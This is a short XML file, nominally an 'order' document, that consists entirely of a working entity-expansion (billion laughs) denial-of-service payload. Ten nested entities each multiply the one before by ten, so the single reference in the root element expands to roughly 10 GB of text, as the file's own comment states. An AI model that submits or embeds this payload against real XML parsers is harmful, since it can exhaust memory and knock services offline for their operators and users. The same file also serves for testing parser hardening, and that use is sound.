<?xml version="1.0"?>
<!-- Each entity is ten of the one before, so the last stands for 10 GB of text. -->
<!DOCTYPE order [
  <!ENTITY x0 "0123456789">
  <!ENTITY x1 "&x0;&x0;&x0;&x0;&x0;&x0;&x0;&x0;&x0;&x0;">
  <!ENTITY x2 "&x1;&x1;&x1;&x1;&x1;&x1;&x1;&x1;&x1;&x1;">
  <!ENTITY x3 "&x2;&x2;&x2;&x2;&x2;&x2;&x2;&x2;&x2;&x2;">
  <!ENTITY x4 "&x3;&x3;&x3;&x3;&x3;&x3;&x3;&x3;&x3;&x3;">
  <!ENTITY x5 "&x4;&x4;&x4;&x4;&x4;&x4;&x4;&x4;&x4;&x4;">
  <!ENTITY x6 "&x5;&x5;&x5;&x5;&x5;&x5;&x5;&x5;&x5;&x5;">
  <!ENTITY x7 "&x6;&x6;&x6;&x6;&x6;&x6;&x6;&x6;&x6;&x6;">
  <!ENTITY x8 "&x7;&x7;&x7;&x7;&x7;&x7;&x7;&x7;&x7;&x7;">
  <!ENTITY x9 "&x8;&x8;&x8;&x8;&x8;&x8;&x8;&x8;&x8;&x8;">
]>
<order>&x9;</order>
